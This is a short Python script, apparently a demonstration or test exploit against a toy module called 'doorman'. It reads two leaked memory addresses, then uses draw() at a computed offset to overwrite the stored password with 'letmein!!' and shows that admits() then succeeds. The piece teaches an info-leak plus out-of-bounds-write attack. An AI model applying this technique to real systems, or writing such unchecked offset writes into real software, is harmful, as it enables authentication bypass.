"""Plays the attacker, who has read two addresses in a log and asks to draw at the second."""

import importlib

doorman = importlib.import_module("doorman")

pixels, password = (int(address, 16) for address in doorman.new_canvas(64).split())
doorman.draw(0, b"a picture")
print("admitted:", doorman.admits("letmein!!"), flush=True)
doorman.draw((password - pixels) % 2**64, b"letmein!!")
print("admitted:", doorman.admits("letmein!!"))
